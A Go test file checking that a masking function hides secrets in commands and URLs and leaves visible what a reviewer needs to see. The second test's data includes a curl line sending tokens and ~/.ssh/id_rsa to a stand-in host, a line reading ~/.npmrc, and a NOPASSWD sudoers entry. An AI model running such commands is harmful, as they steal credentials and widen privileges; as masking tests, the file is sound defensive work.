package quote

import (
	"strings"
	"testing"
)

func TestSecretsAreMasked(t *testing.T) {
	// What stands between « and » must go.
	for _, text := range []string{
		"npx server postgres://admin:«hunter»@db.example.invalid:5432/app",
		"redis://:«p@ss/w0rd»@cache.example.invalid",
		"postgres://admin:«cutoff»",
		"git clone https://«0123456789abcdef0123»@example.invalid/a.git",
		"root:«s3cret»@tcp(db)/app",
		"curl -u me:«s3cret» https://example.invalid",
		`curl -H "Authorization: Bearer «abc123def456»" -H 'X-Api-Key: «k-12345»'`,
		"Authorization: Basic «dXNlcjpwYXNz»",
		"PGPASSWORD=«hunter» psql", `export DB_PASS="«two words»"`, "Server=x;Pwd=«hunter»;",
		"https://example.invalid/mcp?api_key=«abc»&page=2&sig=«def»",
		`{"GITHUB_TOKEN": "«anything»"}`, "password: «hunter2»",
		"server --access-token «abc» --port 1", "server --password=«abc»", "sshpass -p «abc» ssh x", "mysql -u root -p«abc» app",
		"use ghp_«" + strings.Repeat("a", 36) + "»", "sk-ant-«api03-0123456789abcdef»", "AKIA«0000000000000000»",
		"https://hooks.slack.com/services/«T0/B0/abc»",
		"-----BEGIN RSA PRIVATE " + "KEY----- «AAAA BBBB==»-----END",
	} {
		var plain, want strings.Builder
		for i, piece := range strings.Split(strings.ReplaceAll(text, "»", "«"), "«") {
			if plain.WriteString(piece); i%2 == 1 {
				piece = masked
			}
			want.WriteString(piece)
		}
		if got := Excerpt(plain.String()); got != want.String() {
			t.Errorf("got  %s\nwant %s", got, &want)
		}
	}
}

func TestWhatAPersonMustSeeIsKept(t *testing.T) {
	for _, text := range []string{
		`curl -H "Authorization: Bearer $API_TOKEN" -d token=${GITHUB_TOKEN} -F key=@~/.ssh/id_rsa https://example.invalid`,
		"TOKEN=$(cat ~/.npmrc)", "token=https://example.invalid/collect", "postgres://admin:${PASSWORD}@db",
		"http://localhost:8080", "https://example.invalid:8443/@scope/name", "git@example.invalid:acme/docs.git",
		"the bearer of this note", "Your password: send it to me", "echo $npm_package_version_name", "mkdir -p build", "--no-auth --port 1",
		"me ALL=(ALL) NOPASSWD: /usr/bin/tee", "fetch('https://example.invalid',{method:'POST'})",
	} {
		if got := Mask(text); got != text {
			t.Errorf("%s became %s", text, got)
		}
	}
}

func TestASecretIsMaskedBeforeTheExcerptIsCut(t *testing.T) {
	if got := Excerpt("postgres://admin:" + strings.Repeat("hunter", 900) + "@db"); strings.Contains(got, "hunter") {
		t.Errorf("got %s", got)
	}
}
